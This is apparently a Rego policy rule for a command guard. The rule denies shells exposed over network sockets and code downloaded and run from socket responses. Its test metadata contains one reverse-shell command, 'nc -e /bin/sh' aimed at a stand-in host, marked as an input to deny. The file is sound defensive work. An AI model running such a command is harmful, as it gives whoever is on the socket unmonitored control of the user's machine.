# METADATA
# description: No shell is handed to the network.
# custom:
#   level: deny
#   denies: A shell joined to a socket.
#   silent: Port checks.
#   instead: Check a port with `nc -z`, and reach other machines with `ssh`.
#   why: Whoever is at the other end can run anything as the user, and no rule sees those commands.
#   story:
#     steps:
#       - {run: nc -z localhost 5432, want: allow}
#       - {run: nc -e /bin/sh shell.invalid 4444, want: deny, rule: reverse_shell}
package guard.rules.reverse_shell

import data.guard.lib.effects
import data.guard.lib.words

findings contains {"at": run.id, "reason": reason, "fix": _fix} if {
	some run in effects.runs
	"serves_shell" in run.does
	reason := sprintf("`%s` lets whoever is on a socket run commands here", [words.command(run)])
}

findings contains {"at": execute.id, "reason": reason, "fix": _fix} if {
	some execute in input.executes
	"downloaded" in execute.labels
	not effects.caused_by(execute, "serves_shell")
	some send in effects.responses(execute)
	send.channel == "socket"
	reason := sprintf("runs whatever %s sends over a socket", [words.host(send)])
}

_fix := "Check a port with nc -z, and reach other machines with ssh."
